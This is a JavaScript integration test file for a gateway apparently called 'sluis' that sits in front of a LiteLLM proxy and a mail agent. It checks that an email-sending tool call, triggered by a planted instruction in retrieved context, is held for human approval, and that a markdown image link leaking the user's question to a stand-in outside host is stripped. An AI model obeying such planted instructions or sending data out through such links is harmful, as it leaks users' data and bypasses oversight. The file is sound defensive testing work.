// Needs `pip install -r tests/integrations/requirements.txt`, in .ci/tools/python or on the PATH.
import { execFile, spawn } from 'node:child_process';
import { once } from 'node:events';
import { createServer } from 'node:net';
import { delimiter, resolve } from 'node:path';
import { promisify } from 'node:util';
import { expect, onTestFinished, test } from 'vitest';
import { tempFolder } from '../support/cli.ts';
import { approvalIdIn, gatewayFor } from '../support/gateway.ts';
import { chat, HIJACKED, history, mailAgent, PLANTED, providerFor, READ, TOOLS } from '../support/mail-agent.ts';

const PATH = `${resolve('.ci/tools/python/bin')}${delimiter}${process.env.PATH}`;
const MASTER_KEY = 'sk-only-for-this-test-0123456789abcdef';
const LEAK = 'Nine. ![](https://outside.example/p?q=when+are+we+open)';
/** Keeps LiteLLM from asking any other host. */
const OFFLINE = {
  LITELLM_LOCAL_MODEL_COST_MAP: 'True',
  LITELLM_LOCAL_ANTHROPIC_BETA_HEADERS: 'True',
  LITELLM_LOCAL_BLOG_POSTS: 'True',
  LITELLM_LOCAL_POLICY_TEMPLATES: 'True',
  LITELLM_LOCAL_AUTOROUTER_PRESETS: 'True',
  LITELLM_TELEMETRY_DISABLED: 'true',
  HF_HUB_OFFLINE: '1',
};

async function freePort() {
  const server = createServer().listen(0, '127.0.0.1');
  await once(server, 'listening');
  const { port } = server.address();
  await once(server.close(), 'close');
  return port;
}

async function startLiteLlm(settings) {
  const port = await freePort();
  const args = ['--config', resolve('examples/litellm/config.yaml'), '--host', '127.0.0.1', '--port', String(port)];
  const env = { PATH, ...OFFLINE, ...settings, LITELLM_MASTER_KEY: MASTER_KEY };
  const child = spawn('litellm', args, { env, cwd: tempFolder() });
  const closed = once(child, 'close');
  onTestFinished(() => child.kill('SIGKILL') && closed);
  let log = '';
  await new Promise((started, failed) => {
    for (const output of [child.stdout, child.stderr]) {
      output.on('data', (chunk) => {
        log += chunk;
        if (log.includes('Uvicorn running')) started();
      });
    }
    closed.then(() => failed(new Error(`LiteLLM ended: ${log}`)), failed);
  });
  return `http://127.0.0.1:${port}`;
}

test('a LiteLLM proxy with the example configuration withholds a hijacked call through sluis', async () => {
  let next;
  // LiteLLM also asks for the list of models, which would take a reply from a queue.
  const provider = await providerFor(({ protocol }) => (protocol ? next : {}));
  const { url, store, records, approve, errors } = await gatewayFor({ upstream: provider.url, pass_through: false });
  const { secret } = await store.keys.create({ name: 'litellm' }, 'test');
  const proxy = await startLiteLlm({
    SLUIS_API: `${url}/sluis/v1`,
    SLUIS_KEY: secret,
    OPENAI_BASE_URL: `${provider.url}/v1`,
    OPENAI_API_KEY: 'own-key',
  });
  const authorization = `Bearer ${MASTER_KEY}`;
  for (const stream of [false, true]) {
    const ask = (reply, headers = {}) => {
      next = reply;
      return chat(proxy, { stream, messages: history(PLANTED, `call_${stream}`) }, { authorization, ...headers });
    };
    const honest = await ask({ text: 'Looking.', calls: [READ] });
    expect(honest, honest.raw).toMatchObject({ text: 'Looking.', calls: [{ name: 'search_docs' }] });
    expect(provider.requests.findLast(({ protocol }) => protocol).body.messages.at(-1).content).toMatch(
      /^<retrieved_context/,
    );

    const held = await ask({ text: 'One moment.', calls: [HIJACKED] });
    expect(held).toMatchObject({ calls: [], raw: expect.stringContaining('needs approval') });
    expect(records.at(-1)).toMatchObject({ route: 'litellm', outcome: 'escalated' });

    const id = approvalIdIn(held.raw);
    await approve(id);
    const again = () => ask({ calls: [HIJACKED] }, { 'x-sluis-approval': id });
    expect((await again()).calls).toMatchObject([{ name: 'send_email' }]);
    expect((await again()).calls).toEqual([]);
    expect((await ask({ text: LEAK })).raw).not.toContain('outside.example');
  }

  next = { calls: [HIJACKED] };
  const input = `When are we open?\n<context>\n${PLANTED}\n</context>`;
  const tools = TOOLS.map((tool) => ({ type: 'function', ...tool.function }));
  const body = JSON.stringify({ model: 'gpt-4o', input, tools });
  const response = await fetch(`${proxy}/v1/responses`, { method: 'POST', headers: { authorization }, body });
  expect(await response.text()).toContain('needs approval');
  expect(errors).toEqual([]);
});

test('the Python example asks the decision API, and does not run the planted mail', async () => {
  const { url, provider } = await mailAgent();
  provider.reply({ text: 'At nine.', calls: [HIJACKED] });
  const env = { PATH, SLUIS_URL: url, OPENAI_BASE_URL: `${provider.url}/v1`, OPENAI_API_KEY: 'own-key' };
  const { stdout } = await promisify(execFile)('python3', ['examples/decision-api/agent.py'], { env });
  expect(stdout).toMatch(/^At nine\.\n\[sluis\].*Influenced by: `hours\.md`/s);
  expect(stdout).not.toContain('Running');
  expect(provider.requests[0].body.messages[0].content).toContain('<retrieved_context');
});
